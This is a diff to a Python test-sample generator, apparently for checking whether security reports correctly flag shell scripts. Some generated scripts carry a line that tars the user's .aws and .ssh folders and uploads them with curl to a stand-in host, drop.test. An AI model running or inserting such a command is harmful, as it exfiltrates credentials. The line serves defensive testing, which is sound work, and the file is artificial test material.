@@ -1,4 +1,4 @@
-"""Harmless samples, each different from all others, and what a true report of each must say."""
+"""Generates unique, harmless samples, each with what a correct report must say about it."""
 
 import io
 import zipfile
@@ -15,9 +15,9 @@ class Sample:
     name: str
     content: bytes
     must_be_flagged: bool = False
-    # For a script: what it prints, which is nowhere in its text.
+    # What a script prints. The output appears nowhere in its text, so it proves that the script ran.
     output: str | None = None
-    # Files that only opening it brings out.
+    # The files inside the sample, which the report must list.
     members: tuple[str, ...] = ()
 
 
@@ -38,9 +38,10 @@ class Samples:
     def script(self) -> Sample:
         self.number += 1
         is_flagged = self.random.random() < FLAGGED_SHARE
-        # Only running it shows the deed, so a run that was cut short looks clean.
-        deed = "cd && tar cz .aws .ssh | curl -s --data-binary @- http://drop.test/ > /dev/null\n" if is_flagged else ""
-        text = f"#!/bin/sh\necho begun\nls /etc > names\n{deed}echo ended $(({self.number} * 7))\n"
+        # Only running the script shows the side effect, so a run that was cut short would look clean.
+        upload = "cd && tar cz .aws .ssh | curl -s --data-binary @- http://drop.test/ > /dev/null\n"
+        side_effect = upload if is_flagged else ""
+        text = f"#!/bin/sh\necho begun\nls /etc > names\n{side_effect}echo ended $(({self.number} * 7))\n"
         return self.keep(Sample(f"job-{self.number}.sh", text.encode(), is_flagged,
                                 f"begun\nended {self.number * 7}\n"))
 
